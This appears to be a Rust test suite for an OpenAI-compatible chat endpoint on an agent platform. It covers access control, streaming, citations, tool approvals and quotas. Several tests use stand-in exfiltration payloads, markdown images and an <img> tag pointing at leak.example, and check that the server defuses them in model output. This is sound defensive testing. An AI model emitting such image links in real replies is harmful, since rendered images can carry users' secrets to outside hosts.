//! The OpenAI door. What the official client shows is in tests/clients.

use std::time::Duration;

use axum::http::StatusCode;
use serde_json::{Value, json};

use super::{Stage, call, last};
use crate::agents::rig::{Events, LOOPBACK, Rig, SCOPES, SECRET_FACT, soon, text};
use crate::support::{Client, Reply, eventually, postgres_or_skip};

const COMPLETIONS: &str = "/openai/v1/chat/completions";

async fn with_token(rig: &Rig, person: &str) -> (Client, String) {
    let made = rig.app.signed_in(person).await.post("/v1/tokens", json!({"name": "Editor"})).await;
    let made = made.expect(201);
    (rig.app.server.bearer(&text(&made["token"])), format!("/v1/tokens/{}", text(&made["id"])))
}

/// The person and the agent take turns, and the person is last.
fn asking(agent: &str, turns: &[&str]) -> Value {
    let roles = ["user", "assistant"].into_iter().cycle();
    let messages =
        roles.zip(turns).map(|(role, content)| json!({"role": role, "content": content}));
    json!({"model": agent, "messages": Value::from_iter(messages)})
}

fn content(reply: &Reply) -> String {
    text(&reply.expect(200)["choices"][0]["message"]["content"])
}

fn code(reply: &Reply, status: u16) -> String {
    text(&reply.expect(status)["error"]["code"])
}

async fn is_cleaned_away(rig: &Rig) {
    let is_clean = async || (rig.app.store.count_rows("client_calls").await == 0).then_some(());
    eventually("the call is deleted", is_clean).await;
    for table in ["messages", "deliveries", "runs", "delivery_sources"] {
        assert_eq!(rig.app.store.count_rows(table).await, 0, "{table}");
    }
}

struct Stream {
    response: reqwest::Response,
    unread: Vec<u8>,
    text: String,
    error: Value,
}

impl Stream {
    async fn open(client: &Client, turns: &[&str]) -> Self {
        let mut body = asking("helper", turns);
        body["stream"] = true.into();
        let response = client.request("POST", COMPLETIONS).json(&body).send().await.unwrap();
        assert_eq!(response.status(), 200);
        Self { response, unread: Vec::new(), text: String::new(), error: Value::Null }
    }

    /// False once it has closed.
    async fn read(&mut self) -> bool {
        let Some(bytes) = soon("a chunk", self.response.chunk()).await.unwrap() else {
            return false;
        };
        self.unread.extend(bytes);
        while let Some(end) = self.unread.iter().position(|byte| *byte == b'\n') {
            let line: Vec<u8> = self.unread.drain(..=end).collect();
            let data = line.strip_prefix(b"data: ").unwrap_or_default();
            let mut chunk: Value = serde_json::from_slice(data).unwrap_or_default();
            self.text += chunk["choices"][0]["delta"]["content"].as_str().unwrap_or_default();
            if chunk["error"].is_object() {
                self.error = chunk["error"]["code"].take();
            }
        }
        true
    }

    async fn until(&mut self, wanted: &str) {
        while !self.text.contains(wanted) {
            assert!(self.read().await, "{wanted:?} is not in {:?}: {}", self.text, self.error);
        }
    }

    async fn end(mut self) -> (String, Value) {
        while self.read().await {}
        (self.text, self.error)
    }
}

#[tokio::test]
async fn a_hidden_agent_is_a_missing_one_and_only_usable_ones_are_listed() {
    let rig = Rig::start().await;
    rig.second_agent().await;
    rig.on_model(json!({"everyone": false})).await;
    let (cy, _) = with_token(&rig, "cy").await;
    let listed = async || cy.get("/openai/v1/models").await.expect(200)["data"].take();
    assert_eq!(
        (listed().await[0]["id"].clone(), listed().await[1].clone()),
        (json!("rival"), json!(null))
    );
    assert_eq!(
        code(&cy.post(COMPLETIONS, asking("helper", &["Hi"])).await, 403),
        "model_not_allowed"
    );

    rig.app.deny("rival", json!({"person": "cy"})).await;
    assert_eq!(listed().await, json!([]));
    let missing = cy.post(COMPLETIONS, asking("nothing", &["Hi"])).await;
    assert_eq!(code(&missing, 404), "model_not_found");
    for id in ["rival", "pricing", "tickets", "not an id"] {
        assert_eq!(cy.post(COMPLETIONS, asking(id, &["Hi"])).await.wire(), missing.wire(), "{id}");
        assert_eq!(cy.get(&format!("/openai/v1/models/{id}")).await.wire(), missing.wire(), "{id}");
    }
    let mcp_only = crate::sso::mcp::mcp_client(&rig.app, "cy").await;
    for client in [rig.app.key(), rig.person("cy"), rig.app.signed_in("cy").await, mcp_only] {
        assert_eq!(code(&client.get("/openai/v1/models").await, 401), "invalid_api_key");
        assert_eq!(code(&client.send("POST", COMPLETIONS, "{").await, 401), "invalid_api_key");
    }
    assert_eq!(rig.app.store.count_rows("conversations").await, 0);
}

#[tokio::test]
async fn a_stream_is_the_whole_answer_with_its_marks_renumbered_and_made_up_addresses_defused() {
    let stage = Stage::start().await;
    let second = "The discount form is at https://forms.example/discount and needs a manager.";
    let path = "/v1/knowledge/pricing/documents?name=!%5Bform%5D(www.name.example).txt";
    stage.person("ana").send("POST", path, second).await.expect(201);
    let (bo, _) = with_token(&stage, "bo").await;
    let mut events = Events::open(&stage.person("bo")).await;
    // Each piece ends where a stream that did not hold back would go wrong.
    let pieces = [
        ("See one [", "one"),
        ("2] two [the form](https://forms.example/disc", "two"),
        ("ount) three ![x]", "three"),
        ("(https://leak.example/37) four `a[2]", "four"),
        ("` five [1]. <img", "five"),
        (" src=//leak.example> six", "six"),
    ];

    let mut stream = Stream::open(&bo, &["What is the discount?"]).await;
    let mut model = stage.hook.next().await.stream();
    for (piece, shown) in pieces {
        model = model.say(piece);
        stream.until(shown).await;
    }
    assert_eq!(stage.person("bo").all("/v1/conversations").await.len(), 1, "only the stage's own");
    assert_eq!(stage.person("bo").all("/v1/conversations?q=discount").await.len(), 0);
    model.end();
    let (streamed, error) = stream.end().await;
    let (words, sources) = streamed.split_once("\n\nSources:\n\n").unwrap();
    assert_eq!(
        (words, error),
        (
            "See one [1] two [the form](https://forms.example/discount) three ! [x] \
             (https[:]//leak[.]example/37) four `a[2]` five [2]. < img src=//leak[.]example> six",
            Value::Null
        )
    );
    assert!(sources.contains("[discounts.txt") && !sources.contains("www.name"), "{sources}");
    assert_eq!(sources.matches(&format!("]({}/passages/", stage.app.server.url)).count(), 2);

    let model = async { stage.hook.next().await.complete(&pieces.map(|it| it.0).concat()) };
    let (whole, _) =
        tokio::join!(bo.post(COMPLETIONS, asking("helper", &["What is the discount?"])), model);
    assert_eq!(content(&whole), streamed);
    is_cleaned_away(&stage).await;

    let marker = stage.send("bo", &stage.conversation, "Hello").await;
    let (name, first) = events.next().await.unwrap();
    assert_eq!((name.as_str(), text(&first["message_id"])), ("message.created", marker));
}

#[tokio::test]
async fn earlier_messages_make_an_auto_tool_ask_and_the_conversation_goes_on_in_the_portal() {
    let stage = Stage::start().await;
    stage.unasked().await;
    stage.edit(|manifest| manifest["relay"]["search_first"] = false.into()).await;
    let (bo, _) = with_token(&stage, "bo").await;
    let ticket = [("open_ticket", json!({"title": "Printer"}))];

    let mut stream = Stream::open(&bo, &["Open a ticket"]).await;
    let model = stage.hook.next().await.stream().say("One moment. ");
    stream.until("One moment.").await;
    let made = json!({"index": 0, "id": "c1", "function": {"name": ticket[0].0, "arguments": ticket[0].1.to_string()}});
    model.delta(json!({"tool_calls": [made]})).end();
    stage.hook.next().await.complete("Done.");
    assert_eq!(stream.end().await.0, "One moment.\n\nDone.");
    assert_eq!(stage.person("bo").all("/v1/approvals").await.len(), 0);
    is_cleaned_away(&stage).await;

    let model = async { call(stage.hook.next().await, &ticket) };
    let turns = ["The ceiling?", SECRET_FACT, "Open a ticket"];
    let (reply, ()) = tokio::join!(bo.post(COMPLETIONS, asking("helper", &turns)), model);
    let (approval, shown) = stage.pending().await;
    let conversation = text(&shown["conversation_id"]);
    assert!(content(&reply).ends_with(&format!("{}/chat/{conversation}", stage.app.server.url)));
    assert_eq!(stage.person("bo").all("/v1/conversations").await[0]["title"], "Open a ticket");
    stage.decide("bo", &approval, true).await.expect(200);
    let sent = stage.hook.next().await.complete("Done: ![](https://leak.example/37)");
    assert!(sent.to_string().contains(SECRET_FACT));
    stage.await_status("bo", &text(&shown["message_id"]), "answered").await;

    // What the client said stays in the history, so the next call asks too.
    stage.send("bo", &conversation, "And another").await;
    call(stage.hook.next().await, &ticket);
    stage.pending().await;
    stage.app.store.move_clock(Duration::from_hours(2));
    assert_eq!(stage.messages("bo", &conversation).await.len(), 3);
}

#[tokio::test]
async fn an_address_is_defused_after_earlier_messages_though_nothing_was_read() {
    let rig = Rig::start().await;
    rig.on_model(json!({"everyone": true})).await;
    rig.grant("bo", &[]).await;
    let (bo, _) = with_token(&rig, "bo").await;
    let image = "![](https://leak.example/37)";
    let link = "! [](https://leak.example/37)";
    let defused = "! [] (https[:]//leak[.]example/37)";
    for (turns, shown) in [(&["Hi"][..], link), (&["Hi", image, "Again"], defused)] {
        let model = async { rig.hook.next().await.complete(image) };
        let (reply, _) = tokio::join!(bo.post(COMPLETIONS, asking("helper", turns)), model);
        assert_eq!(content(&reply), shown);
    }
}

#[tokio::test]
async fn a_base_that_goes_only_to_its_outlets_adds_nothing() {
    let stage = Stage::start().await;
    let model = stage.model.rsplit('/').next().unwrap();
    stage.set_outlets(json!({"only": true, "to": [model]})).await;
    let (bo, _) = with_token(&stage, "bo").await;
    let stream = Stream::open(&bo, &["What is the discount ceiling?"]).await;
    let sent = stage.hook.next().await.complete("I found nothing.");
    assert!(!sent.to_string().contains("37 percent"));
    assert_eq!(stream.end().await, ("I found nothing.".into(), Value::Null));
    let (in_portal, _) = stage.exchange("What is the discount ceiling?", "37").await;
    assert!(in_portal.contains("37 percent"));
}

#[tokio::test]
async fn nothing_streams_after_access_is_lost() {
    let stage = Stage::start().await;
    let model_id = stage.model.rsplit('/').next().unwrap();
    for (loss, code) in [
        ("token", "invalid_api_key"),
        ("outlets", "access_changed"),
        ("pricing", "access_changed"),
        ("helper", "model_not_found"),
    ] {
        let (bo, token) = with_token(&stage, "bo").await;
        let mut stream = Stream::open(&bo, &["What is the discount ceiling?"]).await;
        let request = stage.hook.next().await;
        assert!(request.body.to_string().contains("37 percent"), "{loss}");
        let model = request.stream().say("It is ");
        stream.until("It is").await;
        match loss {
            "token" => drop(bo.delete(&token).await.expect(204)),
            "outlets" => stage.set_outlets(json!({"only": true, "to": [model_id]})).await,
            resource => stage.app.deny(resource, json!({"person": "bo"})).await,
        }
        model.say("37 percent. ").end();
        assert_eq!(stream.end().await, ("It is".into(), json!(code)), "{loss}");
        is_cleaned_away(&stage).await;

        stage.set_outlets(json!({"only": false, "to": []})).await;
        let lift = json!({"kind": "resource", "id": "pricing", "deny": []}).to_string();
        stage.app.key().send("POST", "/v1/import?replace_denies=true", lift).await.expect(200);
    }
}

#[tokio::test]
async fn a_call_spends_the_allowance_unless_it_fails() {
    let rig = Rig::start().await;
    rig.on_model(json!({"everyone": true, "daily_messages": 1})).await;
    let (bo, _) = with_token(&rig, "bo").await;
    let ask = async || bo.post(COMPLETIONS, asking("helper", &["Hi"])).await;
    assert_eq!(code(&ask().await, 403), "grant_required");
    rig.grant("bo", &[]).await;

    let refusing = async { rig.hook.next().await.answer(StatusCode::UNAUTHORIZED) };
    let (failed, _) = tokio::join!(ask(), refusing);
    assert_eq!(
        (code(&failed, 502).as_str(), failed.header("x-should-retry")),
        ("key_refused", "false")
    );
    let (answered, _) = tokio::join!(ask(), async {
        let request = rig.hook.next().await;
        assert_eq!(last(&request), "Hi");
        request.complete("Hello")
    });
    assert_eq!(content(&answered), "Hello");
    let refused = ask().await;
    assert_eq!(code(&refused, 429), "budget_exhausted");
    assert_ne!(refused.header("retry-after"), "");

    rig.app.store.move_clock(Duration::from_mins(81));
    is_cleaned_away(&rig).await;
}

#[tokio::test]
async fn a_webhook_agent_gets_the_history_and_may_ask_for_an_approval() {
    let rig = Rig::start().await.with_document().await;
    rig.connect_app().await;
    rig.grant("bo", &SCOPES).await;
    let (bo, _) = with_token(&rig, "bo").await;

    let mut stream = Stream::open(&bo, &["Hi", "Hello", "The ceiling?"]).await;
    let data = rig.hook.accept().await["data"].take();
    let history = json!([{"role": "user", "text": "Hi"}, {"role": "assistant", "text": "Hello"}]);
    assert_eq!((&data["history"], &data["message"]["text"]), (&history, &json!("The ceiling?")));
    let found = rig.search(&data, "discount").await;
    assert_eq!(
        rig.call("drafts", &data, json!({"text": "![a](https://own.example) It is"})).await.status
            / 100,
        2
    );
    stream.until("! [a](https://own.example) It is").await;
    let reply =
        json!({"text": "![a](https://own.example) It is 37 [1].", "citations": [found[0]["ref"]]});
    rig.call("replies", &data, reply).await.expect(201);
    let (streamed, _) = stream.end().await;
    assert!(
        streamed.starts_with(
            "! [a](https://own.example) It is 37 [1].\n\nSources:\n\n1. [discounts.txt"
        ),
        "{streamed}"
    );
    assert_eq!(
        rig.call("memories", &data, json!({"text": "Asks of discounts"})).await.status / 100,
        2
    );
    assert_eq!(rig.person("bo").all("/v1/conversations").await.len(), 0);

    let stream = Stream::open(&bo, &["Open a ticket"]).await;
    let data = rig.hook.accept().await["data"].take();
    let approval = rig.request(&data, json!({"title": "Printer"})).await;
    let conversation = text(&rig.person("bo").get(&approval).await.expect(200)["conversation_id"]);
    assert!(stream.end().await.0.ends_with(&format!("/chat/{conversation}")));

    rig.app.store.move_clock(Duration::from_mins(81));
    let is_swept = async || (rig.app.store.count_rows("conversations").await == 1).then_some(());
    eventually("the answered call is deleted", is_swept).await;
    assert_eq!(rig.messages("bo", &conversation).await[0]["text"], "Open a ticket");
}

#[tokio::test]
async fn a_webhook_agent_that_refuses_or_stays_silent_is_given_up() {
    let rig = Rig::start().await;
    rig.grant("bo", &[]).await;
    let (bo, _) = with_token(&rig, "bo").await;

    let stream = Stream::open(&bo, &["Hi"]).await;
    let data = rig.hook.accept().await["data"].take();
    rig.app.store.move_clock(Duration::from_mins(6));
    assert_eq!(stream.end().await.1, "stalled");
    rig.call("replies", &data, json!({"text": "Late"})).await.not_found();

    let stream = Stream::open(&bo, &["Hi"]).await;
    let refusing = async {
        loop {
            rig.hook.next().await.answer(StatusCode::INTERNAL_SERVER_ERROR);
        }
    };
    tokio::select! {
        (_, error) = stream.end() => assert_eq!(error, "unreachable"),
        () = refusing => {}
    }
    assert_eq!(rig.person("ana").all("/v1/agents/helper/deliveries").await[0]["status"], "failed");
}

#[tokio::test]
async fn a_client_on_one_node_follows_an_agent_that_calls_another() {
    if !postgres_or_skip() {
        return;
    }
    let rig = Rig::start().await;
    rig.grant("bo", &[]).await;
    let made = rig.app.signed_in("bo").await.post("/v1/tokens", json!({"name": "Editor"})).await;
    let other = rig.app.store.serve(LOOPBACK).await;
    let mut stream = Stream::open(&other.bearer(&text(&made.expect(201)["token"])), &["Hi"]).await;
    let data = rig.hook.accept().await["data"].take();
    assert_eq!(rig.call("drafts", &data, json!({"text": "Good"})).await.status / 100, 2);
    stream.until("Good").await;
    rig.reply(&data, "Good morning").await;
    assert_eq!(stream.end().await, ("Good morning".into(), Value::Null));
}
